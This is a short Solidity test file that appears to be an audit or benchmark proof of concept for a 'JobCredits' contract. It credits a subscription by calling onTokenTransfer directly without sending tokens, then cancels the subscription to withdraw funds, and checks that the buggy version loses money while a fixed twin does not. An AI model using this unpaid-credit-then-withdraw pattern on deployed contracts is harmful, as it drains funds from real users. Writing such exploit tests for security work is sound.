// SPDX-License-Identifier: MIT
pragma solidity 0.8.28;

import "../JobCredits.sol";
import {Target as Fixed} from "../JobCredits.fixed.sol";

interface Vm { function prank(address) external; function warp(uint256) external; }

contract JobCreditsProof {
    Vm constant vm = Vm(0x7109709ECfa91a80626fF3989D68f67F5b1DD12D);

    function test_loss_on_buggy() external { require(harmed(new Target()), "no loss"); }
    function test_no_loss_on_twin() external { require(!harmed(Target(address(new Fixed()))), "loss"); }

    function harmed(Target t) internal returns (bool) {
        Coordinator c = t.coordinator();
        uint64 id = c.createSubscription(address(this));
        try c.onTokenTransfer(address(this), 8700e9, abi.encode(id)) {} catch {}
        c.cancelSubscription(id, address(this));
        return t.job().balanceOf(address(this)) == 8700e9;
    }
}
